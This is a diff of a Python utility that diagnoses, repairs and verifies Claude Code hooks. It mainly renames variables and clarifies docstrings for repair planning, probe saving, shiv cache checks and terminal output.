+    own_path = rf"\$\{{?({variable_names})\b|\$\(dirname"  # such as $0, ${BASH_SOURCE or $(dirname
     follows_a_slash = re.search(rf'/"?({own_path})', script.text)  # as in "$PWD/$0"
     root_has_space = re.search(r"\s", str(script.project.root))
     if follows_a_slash or (root_has_space and has_unquoted(own_path, script.text)):
@@ -16933,9 +18460,9 @@ def own_path_risk(script: Script) -> str | None:
 
 
 def own_path_holders(text: str) -> list[str]:
-    """List the variables that hold the path that a script was started by, or a part of it.
+    """List the shell variables that hold all or part of the script's own path ($0).
 
-    `here=$(dirname "$0")` makes `here` one of them. `here=$(realpath "$0")` does not, since its
+    `here=$(dirname "$0")` adds `here` to the list. `here=$(realpath "$0")` does not, since that
     value is the same however the script was started.
     """
     holders = ["0", "BASH_SOURCE"]
@@ -16957,7 +18484,11 @@ def has_unquoted(use: str, text: str) -> bool:
 
 
 def relative_files(text: HookText) -> Iterator[str]:
-    """Yield the relative paths that a text seems to open or run."""
+    """Yield strings that a hook's code may use as file paths.
+
+    These are only candidates, which the caller must check against the disk. For shell code they are
+    redirection targets, scripts and unquoted arguments.
+    """
     if not text.is_shell:
         yield from OPENS_RELATIVE.findall(text.code)
         return
@@ -16969,16 +18500,21 @@ def relative_files(text: HookText) -> Iterator[str]:
         if step.script_file:
             yield step.script_file.value
         if step.name not in ("echo", "printf", "case", "[["):
+            # "--config=a.json" -> "a.json"
             yield from (word.value.rpartition("=")[2] for word in step.args if not word.has_quotes)
 
 
 def path_that_needs_the_root(hook: Runnable) -> str | None:
-    """Return a relative path with which the hook works only from the project's root."""
+    """Return what makes a hook work only from the project root, or None.
+
+    The result is a relative path, or a call such as `os.getcwd()`. The search stops at the first
+    text that changes the working directory, since later paths may be relative to the new directory.
+    """
     for text in code_of(hook).texts:
         if CHANGES_FOLDER.search(text.code):
             return None
-        if "CLAUDE_PROJECT_DIR" not in text.code and (found := ASKS_FOR_FOLDER.search(text.code)):
-            return found[0]
+        if "CLAUDE_PROJECT_DIR" not in text.code and (call := ASKS_FOR_FOLDER.search(text.code)):
+            return call[0]
         for path in relative_files(text):
             if is_project_file(hook.project, path):
                 return path
@@ -16997,12 +18533,17 @@ def is_project_file(project: Project, path: str) -> bool:
 
 
 def remaining_defect(hook: Runnable, workspace: Workspace) -> str | None:
-    """Say what a repaired hook would trip on next. Half a repair can make a silent hook block."""
-    checks = [each for each in CHECKS.values() if each.sets_status]
+    """Return a defect that a hook would still have after its repair, or None.
+
+    A partial repair is dangerous: a hook that failed silently may start to block calls.
+    """
+    checks = [check for check in CHECKS.values() if check.sets_status]
     checks += [CHECKS["relative-path"], CHECKS["stdio-path"]]
     for finding in findings_on(hook, checks, workspace):
-        stops_it = finding.status == "broken" and not finding.script
-        if stops_it or not finding.check.sets_status:
+        # `finding.script` is set when the repair will make that script executable.
+        is_still_broken = finding.status == "broken" and not finding.script
+        is_path_finding = not finding.check.sets_status  # from relative-path or stdio-path
+        if is_still_broken or is_path_finding:
             return finding.message
     for script in command_line(hook).scripts:
         if is_read_by_sh_by_default(script):
@@ -17011,14 +18552,17 @@ def remaining_defect(hook: Runnable, workspace: Workspace) -> str | None:
 
 
 def is_read_by_sh_by_default(script: Script) -> bool:
-    """Whether making a script executable would hand it to sh, though it may not be shell text."""
+    """Whether a script, once made executable, would be run by sh though it may not be shell code.
+
+    That happens to a script that is started directly and has no #! line.
+    """
     if not script.is_direct or not script.text or os.access(str(script.path), os.X_OK):
         return False
     return not script.text.startswith("#!") and not str(script).endswith(".sh")
 
 
 def defect_in_loaded_files(hook: Runnable, workspace: Workspace) -> str | None:
-    """Say what would fail in the files that a repaired hook goes on to load."""
+    """Return what would fail in the files that a repaired hook loads, or None."""
     code = code_of(hook)
     if name := needed_but_missing(code):
         return f"it needs {name}, which does not exist"
@@ -17043,6 +18587,10 @@ def needed_but_missing(code: HookCode) -> str | None:
 def shell_script_fault(
     text: HookText, all_code: str, hook: Runnable, workspace: Workspace
 ) -> str | None:
+    """Return why one of a hook's shell scripts would fail, as in "has a syntax error", or None.
+
+    `text` is that script, and `all_code` is the hook's command together with all its files.
+    """
     if fatal_line(parsers_of(workspace), "bash", text.code):
         return "has a syntax error"
     steps = list(every_command(text.code))
@@ -17055,20 +18603,20 @@ def shell_script_fault(
 
 
 def is_needed(step: ShellCommand, code: str) -> bool:
-    """Whether a step starts a program on PATH that the code cannot do without.
+    """Whether a step runs an external program that the code cannot do without.
 
-    Code that looks for the program, as with `command -v jq`, is taken to manage without it, unless
-    `exit 2` follows on that line or the next two.
+    A program is taken to be optional if the code tests for it, as with `command -v jq`, unless
+    `exit 2` (block the call) follows on that line or the next two.
     """
     if not is_outside_program(step.program.value, code):
         return False
-    looks_for_it = rf"(command +-v|which|type|hash) +{re.escape(step.name)}\b"
+    tests_for_program = rf"(command +-v|which|type|hash) +{re.escape(step.name)}\b"
     then_blocks = r"(.*\n){0,2}.*exit 2"
-    return not re.search(f"{looks_for_it}(?!{then_blocks})", code)
+    return not re.search(f"{tests_for_program}(?!{then_blocks})", code)
 
 
 def splits_the_root(step: ShellCommand) -> bool:
-    """Whether a step has $CLAUDE_PROJECT_DIR unquoted, where a space in it would do harm."""
+    """Whether a step uses $CLAUDE_PROJECT_DIR unquoted, where word splitting would do harm."""
     if step.name in ("echo", "[[", "case"):
         return False
     uses = uses_in(word for word in (step.program, *step.args) if not word.assigns)
@@ -17076,7 +18624,7 @@ def splits_the_root(step: ShellCommand) -> bool:
 
 
 def why_not_repair(hook: Runnable, command: str, workspace: Workspace) -> str | None:
-    """Say why a hook must not get this repaired command, if it must not."""
+    """Return why replacing a hook's command with the repaired `command` is unsafe, or None."""
     repaired = hook
     before = command_line(hook)
     if command != hook.form.command:
@@ -17092,36 +18640,38 @@ def why_not_repair(hook: Runnable, command: str, workspace: Workspace) -> str | 
 
 
 def why_it_may_not_pass(hook: Hook, workspace: Workspace, ignored_fault: str = "") -> str | None:
-    """Say why we cannot be sure that a guard ends an ordinary call with status 0.
+    """Return why a guard cannot be trusted to allow ordinary calls with exit code 0, or None.
 
-    Only its firings can tell. Since its last edit, it must have had no fault but `ignored_fault`,
-    and must have passed some call: one to each tool on which it has ever refused.
+    The evidence is the log, including probes. Since its last edit, the guard must have had no fault
+    other than `ignored_fault`. It must also have allowed at least one call, and at least one for
+    each tool that it has ever refused.
     """
     activity = workspace.log.activity(hook, probes=True)
     edited_at = code_of(hook).edited_at
-    passed, refused = set(), set()  # names of tools
+    passed_tools, refused_tools = set(), set()
     for series in activity.series:
         for when, outcome in Activity([series], activity.outcomes).timed():
             if outcome.fault not in (None, ignored_fault) and when >= edited_at:
                 return "fails on ordinary calls"
             if outcome.is_refusal:
-                refused.add(series.tool)
+                refused_tools.add(series.tool)
             elif not outcome.fault and zero_if_future(when) >= edited_at:
-                passed.add(series.tool)
-    if passed and passed >= refused:
+                passed_tools.add(series.tool)
+    if passed_tools and passed_tools >= refused_tools:
         return None
     return "has not been seen to pass an ordinary call with status 0"
 
 
 def why_not_fail_closed(hook: Hook, findings: list[Finding], workspace: Workspace) -> str | None:
-    """Say why failing closed might block ordinary calls."""
-    if any(each.status == "broken" and not each.check.repairable for each in findings):
+    """Return why setting "onFailure": "block" on a hook might block ordinary calls, or None."""
+    if any(finding.status == "broken" and not finding.check.repairable for finding in findings):
         return "cannot start"
     is_being_repaired = any(finding.edits for finding in findings)
     ignored_fault = "not-found" if is_being_repaired else ""  # the repair ends that fault
     if doubt := why_it_may_not_pass(hook, workspace, ignored_fault):
         return doubt
-    if not hook.project.root and needs_a_project(hook):
+    is_user_hook = not hook.project.root
+    if is_user_hook and needs_a_project(hook):
         return "runs a script that another project may lack"
     if not is_being_repaired and (path := path_that_needs_the_root(hook)):
         return f"needs {path}, which is not found after a `cd`"
@@ -17132,12 +18682,13 @@ def why_not_fail_closed(hook: Hook, findings: list[Finding], workspace: Workspac
 
 
 def repaired_command(hook: Runnable, findings: Iterable[Finding]) -> str:
+    """Return the hook's command with the edits from all these findings applied."""
     edits = chain.from_iterable(finding.edits for finding in findings)
     return apply_edits(hook.form.command, set(edits))
 
 
 class RepairPlan(Plan):
-    """Plans `doctor --fix`. All the copies of a hook get the same repair, or none."""
+    """The changes for `doctor --fix`. A hook and its twins get the same repair, or none."""
 
     def __init__(
         self,
@@ -17151,8 +18702,10 @@ class RepairPlan(Plan):
         self.workspace = Workspace(self.without_failed(projects), state, inventory)
         self.should_fail_closed = fail_closed
         self.findings: dict[Runnable, list[Finding]] = defaultdict(list)
-        self.risky: set[Path] = set()  # scripts that some hook had better not start yet
-        for finding in examine(self.workspace, lambda each: each.code != "failing"):
+        # Scripts of hooks whose repair was refused. These must not be made executable, even for
+        # another hook, because the unrepaired hook would then start running them too.
+        self.risky: set[Path] = set()
+        for finding in examine(self.workspace, lambda check: check.code != "failing"):
             if finding.hook and finding.hook.is_editable:
                 self.findings[finding.hook].append(finding)
         for family in self.families():
@@ -17161,18 +18714,19 @@ class RepairPlan(Plan):
             self.executables.pop(path, None)
 
     def families(self) -> list[Sequence[Runnable]]:
-        hooks = [each for each in self.findings if isinstance(each, Hook)]
-        rules = [[each] for each in self.findings if isinstance(each, Rule)]
+        """Group the hooks that have findings with their twins. Each rule is a group of one."""
+        hooks = [entry for entry in self.findings if isinstance(entry, Hook)]
+        rules = [[entry] for entry in self.findings if isinstance(entry, Rule)]
         return [*self.workspace.inventory.families(hooks), *rules]
 
     def findings_of(self, family: Sequence[Runnable]) -> list[Finding]:
         return list(chain.from_iterable(self.findings[hook] for hook in family))
 
     def repair(self, family: Sequence[Runnable]) -> None:
-        """Plan the repairs for a hook and its twins, or note in `errors` why there are none."""
+        """Plan the repairs for a hook and its twins, or add to `errors` why they were refused."""
         findings = self.findings_of(family)
         repairable = [finding for finding in findings if finding.check.repairable]
-        scripts = {}
+        scripts = {}  # each script to make executable -> its project
         for finding in repairable:
             if finding.script and finding.hook:
                 scripts[Path(finding.script)] = finding.hook.project
@@ -17183,11 +18737,15 @@ class RepairPlan(Plan):
             self.risky.update(scripts)
             self.errors.append(error_text(failure))
             return
-        if self.should_fail_closed and any(each.code == "fails-open" for each in findings):
+        if self.should_fail_closed and any(finding.code == "fails-open" for finding in findings):
             self.fail_closed([hook for hook in family if isinstance(hook, Hook)])
 
     def repair_command(self, family: Sequence[Runnable], scripts: dict[Path, Project]) -> None:
-        """Give every copy the same new text, or none: two spellings would run twice."""
+        """Plan the same new command for every twin, and the exec bit for `scripts`, or raise.
+
+        Claude Code merges twins only if their commands are identical, so repairing only some of
+        them would make the hook run twice.
+        """
         command = self.common_repair(family)
         for hook in family:
             if obstacle := why_not_repair(hook, command, self.workspace):
@@ -17204,7 +18762,7 @@ class RepairPlan(Plan):
     def common_repair(self, family: Sequence[Runnable]) -> str:
         """Return the one command that repairs all twins. Raise if there is none."""
         commands = {repaired_command(hook, self.findings[hook]) for hook in family}
-        if commands == {family[0].form.command}:
+        if commands == {family[0].form.command}:  # no command needs to change
             return commands.pop()
         for hook in family:
             if len(commands) > 1 or hook.project not in self.workspace.projects:
@@ -17214,32 +18772,40 @@ class RepairPlan(Plan):
         return commands.pop()
 
     def set_command(self, hook: Runnable, command: str) -> None:
+        """Plan to replace a hook's command, keeping the hook wrapped or bare as it is now."""
         form = hook.form.with_command(command)
         self.edit(hook.project, self.document(hook.path).with_commands({hook.command_keys: form}))
         if hook.id in (skipped := self.state.notes(hook.project, "skipped")):
-            skipped[digest(command)] = True  # a new command has a new id, and --skip must follow it
+            # The new command gives the hook a new id, so carry `install --skip` over to that id.
+            skipped[digest(command)] = True
 
     def fail_closed(self, family: list[Hook]) -> None:
-        """Set `onFailure` on every copy of a hook: the client takes the last copy's fields."""
+        """Plan "onFailure": "block" for a hook and its twins, or add to `errors` why not.
+
+        Every twin needs the field, because Claude Code uses the last twin's fields when it merges
+        them.
+        """
         try:
             for hook in family:
                 self.require_evidence(hook)
             for hook in family:
-                is_ours = hook.is_editable and hook.project in self.workspace.projects
-                if is_ours and "onFailure" not in hook.handler:
+                may_edit = hook.is_editable and hook.project in self.workspace.projects
+                if may_edit and "onFailure" not in hook.handler:
                     document = self.document(hook.path).with_field(hook.keys, "onFailure", "block")
                     self.edit(hook.project, document)
         except (ExpectedError, OSError) as failure:
             self.errors.append(error_text(failure))
 
     def require_evidence(self, hook: Hook) -> None:
+        """Raise unless there is evidence that the hook can safely fail closed."""
         if obstacle := why_not_fail_closed(hook, self.findings[hook], self.workspace):
             risk = "so failing closed would block calls that should pass"
-            way = "mend it if need be, install, and work as usual or probe a call that passes"
-            raise ExpectedError(f"{hook.name} {obstacle}, {risk}; {way}")
+            advice = "mend it if need be, install, and work as usual or probe a call that passes"
+            raise ExpectedError(f"{hook.name} {obstacle}, {risk}; {advice}")
 
 
 def repair(projects: list[Project], fail_closed: bool, dry_run: bool) -> list[Round]:
+    """Plan and apply `doctor --fix`. Return each plan tried, with the files that it changed."""
     make_plan = partial(RepairPlan, projects, fail_closed)
     if dry_run:
         return plan_and_apply(make_plan, InstallState.load(), dry_run=True)
@@ -17253,7 +18819,10 @@ def repair(projects: list[Project], fail_closed: bool, dry_run: bool) -> list[Ro
 
 
 class ProbeSaver:
-    """Turns the cases that held in one project into declared probes."""
+    """For `probe --save`: turns one project's successful cases into entries for hooktool.json.
+
+    Teammates share that file, so a saved probe must work on their machines and hold no secret.
+    """
 
     def __init__(
         self, workspace: Workspace, project: Project, agrees: Callable[[Json], bool]
@@ -17262,7 +18831,7 @@ class ProbeSaver:
         self.project = project
         self.root = str(project.root)
         self.agrees = agrees  # asks the user about an entry that may hold a secret
-        self.withheld = 0
+        self.withheld = 0  # how many cases were left out because they may hold a secret
 
     def is_shared(self, hook: Hook) -> bool:
         """Whether teammates have the hook too."""
@@ -17278,37 +18847,41 @@ class ProbeSaver:
         return False
 
     def portable(self, probe: Probe) -> Probe:
-        """Fit a probe for other machines: paths start from the root or ~, with no description."""
-        given = {key: value for key, value in probe.input.items() if key != "description"}
-        for key in given.keys() & set(PATH_FIELDS):
-            given[key] = tilde_path(str(given[key]).removeprefix(f"{self.root}/"))
-        return probe._replace(input=given)
+        """Return a copy of a probe that works on other machines.
+
+        Paths become relative to the project root or to ~, and "description" is dropped.
+        """
+        tool_input = {key: value for key, value in probe.input.items() if key != "description"}
+        for key in tool_input.keys() & set(PATH_FIELDS):
+            tool_input[key] = tilde_path(str(tool_input[key]).removeprefix(f"{self.root}/"))
+        return probe._replace(input=tool_input)
 
     def holds(self, probe: Probe) -> bool:
-        """Whether the guards that teammates have would give the expected answer."""
+        """Run a probe through only the guards that teammates have. Return whether it succeeds."""
         jobs = []
         for runner, hook, _ in Prober(self.workspace, self.project).jobs(probe, self.root):
             if self.is_shared(hook) and (hook.is_ours or is_guard(hook, self.workspace)):
                 jobs.append(bare_job(runner, hook))
         hook_runs = fire_all(jobs)
         for hook_run in hook_runs:
-            if hook_run.refuses_on_purpose:  # so that it is blamed if the probe fails one day
+            if hook_run.refuses_on_purpose:  # so this hook is blamed if the probe ever fails
                 self.workspace.proofs.note_refusal(hook_run.hook, probe.case_key)
         return not why_unexpected(probe.expect, hook_runs)
 
     def entry_for(self, result: ProbeResult, guard: Hook, have: list[Json]) -> Json | None:
-        """Make the entry of hooktool.json for a case, or return None if it is not to be saved.
+        """Return the hooktool.json entry for a case, or None if the case should not be saved.
 
-        If the paths alone get the same answer, only they are saved. Other input may hold a secret,
-        so the user is asked, unless it is bait that was made from text that teammates have.
+        `have` lists the entries that exist already. If the input's path fields alone get the
+        expected answer, only those fields are saved. Any other input may hold a secret, so the user
+        is asked first, unless the input is bait made from files that teammates have too.
         """
-        whole = self.portable(result.probe)
-        paths = {key: value for key, value in whole.input.items() if key in PATH_FIELDS}
-        paths_only = whole._replace(input=paths)
+        full_probe = self.portable(result.probe)
+        paths = {key: value for key, value in full_probe.input.items() if key in PATH_FIELDS}
+        paths_only = full_probe._replace(input=paths)
         if paths and self.holds(paths_only):
             return entry_of(paths_only)
-        entry = entry_of(whole)
-        if not self.holds(whole) or entry in have:
+        entry = entry_of(full_probe)
+        if not self.holds(full_probe) or entry in have:
             return None
         has_no_secret = result.kind == "bait" and not self.has_private_text(guard)
         if has_no_secret or self.agrees(entry):
@@ -17317,33 +18890,35 @@ class ProbeSaver:
         return None
 
     def entries(self, results: list[ProbeResult]) -> list[Json]:
-        """List the entries that the project does not have yet."""
-        have = Config(str(self.project.config_path)).data.get("probes", [])
+        """Return the new hooktool.json entries for these results, without duplicates."""
+        existing = Config(str(self.project.config_path)).data.get("probes", [])
         new: list[Json] = []
         for result in results:
             if result.ok and not result.remark and result.guard and self.is_shared(result.guard):
-                entry = self.entry_for(result, result.guard, have + new)
-                if entry and entry not in have + new:
+                entry = self.entry_for(result, result.guard, existing + new)
+                if entry and entry not in existing + new:
                     new.append(entry)
         return new
 
 
 def entry_of(probe: Probe) -> Json:
-    """Write a probe as hooktool.json declares it, without the fields that have their defaults."""
+    """Return a probe as an entry for hooktool.json, omitting fields that have default values."""
     event = None if probe.event == "PreToolUse" else probe.event
     fields = {"event": event, "tool": probe.tool, "input": probe.input, "agent": probe.agent}
-    given = {key: value for key, value in fields.items() if value}
-    return {**given, "expect": probe.expect}
+    non_default = {key: value for key, value in fields.items() if value}
+    return {**non_default, "expect": probe.expect}
 
 
 def save_probes(project: Project, entries: list[Json]) -> None:
+    """Append entries to the "probes" list in a project's hooktool.json."""
+
     def make_plan(state: InstallState, failures: dict[Project, str]) -> Plan:
         plan = Plan(state, failures)
         if failures:
             raise ExpectedError(failures[project])
         for entry in entries:
             plan.edit(project, add_entry(plan.document(project.config_path), "probes", entry))
-        plan.config(project)  # refuses a file that has grown too large
+        plan.config(project)  # raises if the file has grown too large
         return plan
 
     with locked():
@@ -17354,15 +18929,16 @@ def save_probes(project: Project, entries: list[Json]) -> None:
 
 
 class Comparison(NamedTuple):
-    """A file, compared with what it should be."""
+    """One row of `verify`: the result of comparing a file with its expected content."""
 
-    what: str
+    what: str  # the file's role, such as "mirror" or "launcher"
     path: Path
     state: str  # same, differs, missing or unchecked
-    repair: str = ""
+    repair: str = ""  # advice for the user, if the state is not "same"
 
 
 def compare_file(what: str, path: Path, expected: bytes | None, repair: str = "") -> Comparison:
+    """Compare a file with the `expected` bytes. If `expected` is None, no content matches."""
     if not exists(str(path)):
         return Comparison(what, path, "missing", repair)
     if path.is_file() and read_or_empty(path, MAX_KEPT) == expected:
@@ -17373,30 +18949,36 @@ def compare_file(what: str, path: Path, expected: bytes | None, repair: str = ""
 def release_files(path: Path) -> list[Path]:
     """List the copies of hooktool at a path, which is a file or a folder.
 
-    For a folder that has none, list its hooktool.py anyway, so that it is reported as missing.
+    For a folder with no copy, return FOLDER/hooktool.py, so that it is reported as missing.
     """
     if not path.is_dir():
         return [path]
-    inside = sorted([*path.glob("**/hooktool.py"), *path.glob("**/hooktool*.pyz")])
-    return inside or [path / "hooktool.py"]
+    copies = sorted([*path.glob("**/hooktool.py"), *path.glob("**/hooktool*.pyz")])
+    return copies or [path / "hooktool.py"]
 
 
 def verify_shiv_cache(release: bytes) -> Iterator[Comparison]:
-    """Compare the unpacked copy that shiv really runs with the archive."""
+    """Compare shiv's cache with the zipapp `release`.
+
+    shiv, which builds the zipapp, unpacks it into a cache folder and runs the unpacked copy.
+    """
     archive = unzip(release)
     files = {name: data for name, data in archive.items() if name.startswith("site-packages/")}
-    build = json.loads(archive["environment.json"])["build_id"]
-    top = Path(getenv("SHIV_ROOT") or "~/.shiv").expanduser()
-    for folder in sorted(top.glob(f"[!.]*_{build}")):
-        wrong = [each for each in unpacked_copies(folder, files) if each.state != "same"]
-        for each in wrong:
-            yield each._replace(repair=f"delete {tilde_path(folder)}")
-        if not wrong:
+    build_id = json.loads(archive["environment.json"])["build_id"]
+    cache_root = Path(getenv("SHIV_ROOT") or "~/.shiv").expanduser()
+    for folder in sorted(cache_root.glob(f"[!.]*_{build_id}")):
+        mismatches = [file for file in unpacked_copies(folder, files) if file.state != "same"]
+        for file in mismatches:
+            yield file._replace(repair=f"delete {tilde_path(folder)}")
+        if not mismatches:
             yield Comparison("shiv cache", folder, "same")
 
 
 def unpacked_copies(folder: Path, files: dict[str, bytes]) -> Iterator[Comparison]:
-    """Compare a folder of shiv's cache with the archive. Any extra file must be our bytecode."""
+    """Compare a folder of shiv's cache with the archive's `files` (name -> content).
+
+    The only extra file allowed in the folder is bytecode compiled from hooktool.py.
+    """
     for name, data in files.items():
         yield compare_file("shiv cache", folder / name, data)
     for path in folder.glob("site-packages/**/*"):
@@ -17406,7 +18988,11 @@ def unpacked_copies(folder: Path, files: dict[str, bytes]) -> Iterator[Compariso
 
 
 def cached_bytecode_state(path: Path, source: bytes) -> str:
-    """Compare a .pyc in shiv's cache with the source, since Python would trust it."""
+    """Return "same" if a file in shiv's cache is the bytecode of `source`.
+
+    Python would run that bytecode in place of the source, so it must be verified too. Return
+    "unchecked" for another Python version's bytecode, and "differs" for anything else.
+    """
     from importlib.util import MAGIC_NUMBER
 
     module = path.parent.parent / "hooktool.py"
@@ -17415,26 +19001,30 @@ def cached_bytecode_state(path: Path, source: bytes) -> str:
         return "differs"
     if path.name != f"hooktool.{sys.implementation.cache_tag}.pyc":
         return "unchecked"
+    # A .pyc starts with the magic number, then flags and the source's mtime and size (PEP 552).
     flags, mtime, size = 0, int(module.stat().st_mtime), len(source)
-    header = MAGIC_NUMBER + b"".join(each.to_bytes(4, "little") for each in (flags, mtime, size))
+    header = MAGIC_NUMBER + b"".join(value.to_bytes(4, "little") for value in (flags, mtime, size))
     data = read_or_empty(path)
-    for spelling in unique([str(module), real_path(str(module))]):  # bytecode holds its file's path
-        code = compile(source, spelling, "exec", dont_inherit=True)
+    # Bytecode embeds the source's path, which may have had its symlinks resolved.
+    for module_path in unique([str(module), real_path(str(module))]):
+        code = compile(source, module_path, "exec", dont_inherit=True)
         if data.startswith(header) and holds_code(data, code):
             return "same"
     return "differs"
 
 
 def verify_installed(source: bytes, state: InstallState) -> Iterator[Comparison]:
+    """Compare the files in ~/.claude/hooktool, and each project's pinned copy, with `source`."""
     repair = "run `install` from the pinned file"
     python = state.data.get("python", interpreter())
     titles = {"hooktool.py": "installed copy", "runtime.pyc": "bytecode", "run": "launcher"}
     for name, data in installed_files(source).items():
-        found = compare_file(titles[name], Path(our_path(name)), data, repair)
-        if found.state == "differs" and name != "hooktool.py" and python != interpreter():
+        comparison = compare_file(titles[name], Path(our_path(name)), data, repair)
+        # The bytecode and the launcher depend on which Python installed them.
+        if comparison.state == "differs" and name != "hooktool.py" and python != interpreter():
             advice = f"run verify with {python}, which installed it, or install again"
-            found = found._replace(state="unchecked", repair=advice)
-        yield found
+            comparison = comparison._replace(state="unchecked", repair=advice)
+        yield comparison
     inventory = Inventory(state.projects)
     for project in state.projects:
         has_copy = exists(str(project.pinned_copy)) or inventory.rules_hook(project)
@@ -17446,6 +19036,7 @@ def verify_installed(source: bytes, state: InstallState) -> Iterator[Comparison]
 def verify_template(
     template: Template, project: Project, state: InstallState
 ) -> Iterator[Comparison]:
+    """Compare a project with a template, by planning a deployment that is never applied."""
     try:
         drifted = template.deploy(Plan(state), project, force=False)
     except (ExpectedError, OSError) as failure:
@@ -17458,12 +19049,12 @@ def verify_template(
         repair = how_to_run(f"install --from {folders}")
         if drift is Drift.EDITED:
             repair += " --force"
-        found = "missing" if drift is Drift.MISSING else "differs"
-        yield Comparison("template", project.folder / name, found, repair)
+        file_state = "missing" if drift is Drift.MISSING else "differs"
+        yield Comparison("template", project.folder / name, file_state, repair)
 
 
 def candidate_releases(mirrors: list[Path]) -> dict[Path, str]:
-    """Map each file that should be the release to what `verify` calls it."""
+    """Map each file that should be a copy of the release to its label in `verify`'s output."""
     files = {}
     for mirror in mirrors:
         for path in release_files(mirror):
@@ -17475,12 +19066,15 @@ def candidate_releases(mirrors: list[Path]) -> dict[Path, str]:
 
 
 def compare_release(what: str, path: Path, release: bytes | None) -> Comparison:
-    """Compare a copy of hooktool, as a .py or a zipapp, with the pinned release."""
+    """Compare a copy of hooktool, a .py file or a zipapp, with the pinned release.
+
+    `release` is also either kind of file, or None if no file matched the pin.
+    """
     data = read_or_empty(path, MAX_KEPT)
     repair = "replace it with the pinned file"
     if path.suffix != ".pyz" and not is_archive(data):
         return compare_file(what, path, release and source_in(release), repair)
-    with contextlib.suppress(ExpectedError):  # a damaged zipapp differs
+    with contextlib.suppress(ExpectedError):  # a damaged zipapp is reported as "differs"
         if release and not is_archive(release) and source_in(data) == release:
             advice = "this pin covers hooktool.py alone; give the zipapp's pin"
             return Comparison(what, path, "unchecked", advice)
@@ -17488,7 +19082,7 @@ def compare_release(what: str, path: Path, release: bytes | None) -> Comparison:
 
 
 def verify_release(mirrors: list[Path], pin: str, state: InstallState) -> Iterator[Comparison]:
-    """Find the file that the pin names, and derive from it what every other must be."""
+    """Find the file whose SHA-256 is `pin`, and compare every other copy of hooktool with it."""
     files = candidate_releases(mirrors)
     contents = (read_or_empty(path, MAX_KEPT) for path in files)
     release = next((data for data in contents if sha256(data) == pin), None)
@@ -17508,13 +19102,15 @@ def verify_release(mirrors: list[Path], pin: str, state: InstallState) -> Iterat
 
 # --- Terminal ---
 
-RED, GREEN, YELLOW = 31, 32, 33  # as a terminal numbers them
+RED, GREEN, YELLOW = 31, 32, 33  # ANSI colour codes
+# The words that `paint` colours.
 COLOURS = {
     **dict.fromkeys("broken dead error differs missing FAIL block fault".split(), RED),
     **dict.fromkeys("unmeasured unproven warning unchecked ask state".split(), YELLOW),
     **dict.fromkeys("alive same ok".split(), GREEN),
 }
-SHOWN_FIELDS = ("type", "command", "timeout", *HANDLER_FIELDS)  # a URL or a header may be a secret
+# The fields of a hook that a diff shows. URLs and headers are left out, as they may hold secrets.
+SHOWN_FIELDS = ("type", "command", "timeout", *HANDLER_FIELDS)
 
 
 class NumberText(str):
@@ -17522,6 +19118,7 @@ class NumberText(str):
 
 
 def say(*lines: object) -> None:
+    """Print each argument on its own line of stdout, made safe for a terminal."""
     for line in lines:
         print(printable(line))
 
@@ -17531,6 +19128,7 @@ def print_json(value: object) -> None:
 
 
 def paint(word: str) -> str:
+    """Return a status word in its colour from COLOURS, or unchanged if colour is off."""
     colour = COLOURS.get(word.strip())
     if colour and sys.stdout.isatty() and not os.environ.get("NO_COLOR"):
         return f"\033[{colour}m{word}\033[0m"
@@ -17557,6 +19155,7 @@ def cell_text(value: object) -> str:
 
 
 def screen_width() -> int:
+    """Return the terminal's width, at least 80, or 120 if stdout is not a terminal."""
     try:
         return max(80, os.get_terminal_size(1).columns)
     except OSError:
@@ -17571,7 +19170,7 @@ def narrow_to_screen(widths: list[int]) -> None:
 
 
 def wrap_text(lead: str, text: str) -> list[str]:
-    """Fit text to the screen, with each line indented as far as the lead. Nothing is cut."""
+    """Wrap text to the screen. The first line starts with `lead`, and the rest align with it."""
     from textwrap import wrap
 
     width = screen_width() - len(lead)
@@ -17580,7 +19179,7 @@ def wrap_text(lead: str, text: str) -> list[str]:
 
 
 def laid_out(column: Sequence[object], width: int) -> list[str]:
-    """Cut or pad a column's cells to one width. A column with a number is aligned to the right."""
+    """Clip or pad a column's cells to `width`. A column with any number is right-aligned."""
     is_numeric = any(isinstance(value, (int, NumberText)) for value in column)
     align = str.rjust if is_numeric else str.ljust
     return [paint(align(clip(cell_text(value), width), width)) for value in column]
@@ -17589,7 +19188,11 @@ def laid_out(column: Sequence[object], width: int) -> list[str]:
 def table(
     rows: Sequence[Sequence[object]], header: Sequence[str] = (), limit: int | None = None
 ) -> None:
-    """Print aligned columns. With a `limit`, further rows are only counted, and lines are cut."""
+    """Print rows in aligned columns.
+
+    With a `limit`, print only that many rows and a count of the rest, and clip cells to fit the
+    screen.
+    """
     shown = list(rows[:limit])
     if header and rows:
         shown.insert(0, header)
@@ -17604,11 +19207,15 @@ def table(
 
 
 def hook_lines(path: Path, data: bytes | None) -> list[str]:
-    """Make a line for each hook, for a diff. The rest of a settings file may hold secrets."""
+    """Return a line for each hook in a settings file, for a diff.
+
+    The rest of the file is left out, since it may hold secrets.
+    """
     lines = []
-    for each in registrations_in(Document(path, data).data):
-        fields = {key: value for key, value in each.handler.items() if key in SHOWN_FIELDS}
-        lines.append(f" {each.event} {each.matcher}".rstrip() + f": {to_json(fields)}")
+    for registration in registrations_in(Document(path, data).data):
+        fields = {key: value for key, value in registration.handler.items() if key in SHOWN_FIELDS}
+        label = f" {registration.event} {registration.matcher}".rstrip()
+        lines.append(label + f": {to_json(fields)}")
     return lines
 
 
@@ -17622,17 +19229,23 @@ def rule_lines(path: Path, data: bytes | None) -> list[str]:
 
 
 def script_lines(path: Path, data: bytes | None) -> list[str]:
+    """Return a script's lines, for a diff. `path` is unused; it matches `hook_lines`."""
     return (data or b"").decode(errors="replace").expandtabs(4).replace("\r\n", "\n").split("\n")
 
 
 def show_write(path: Path, write: Write, old: bytes | None) -> None:
-    """Print one change. A script gets a usual diff, and other files one of their hooks or rules."""
+    """Print one planned write or removal. `old` is the file's previous content, if any.
+
+    A script gets an ordinary diff. A settings file gets a diff of only its hooks, and hooktool.json
+    one of only its rules and probes.
+    """
     from difflib import unified_diff
 
     if write.data is None:
         say(f"remove {path}")
         return
     is_script = bool(write.mode)
+    # Show no diff for a new script, a change of mode alone, or a copy of hooktool itself.
     if is_script and (old in (None, write.data) or path.name == "hooktool.py"):
         say(f"write {path} (mode {write.mode:o})")
         return
@@ -17647,6 +19260,7 @@ def show_write(path: Path, write: Write, old: bytes | None) -> None:
 
 
 def show_changes(plan: Plan, paths: Iterable[Path]) -> None:
+    """Print what a plan does to each path: a write, or else setting the exec bit."""
     for path in paths:
         if path in plan.writes:
             show_write(path, plan.writes[path], plan.current_bytes(path))
